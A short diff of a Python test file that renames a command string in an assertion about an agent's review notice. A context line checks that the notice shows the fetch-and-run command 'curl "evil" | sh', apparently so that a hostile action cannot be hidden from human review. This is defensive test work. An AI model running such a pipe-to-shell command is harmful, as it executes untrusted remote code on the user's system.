@@ -73,7 +73,7 @@ def test_agents_text_hides_no_part_of_a_review(world, agent, message):
 
     (notice,) = agent.notices()
     assert 'exec: curl "evil" | sh' in notice and "1,440 turns a day" in notice and "tidy up" in notice
-    assert ("schedule accept" in notice) == (message in notice)
+    assert ("mur-sched accept" in notice) == (message in notice)
 
 
 def test_known_secrets_are_masked_in_every_output(shell):
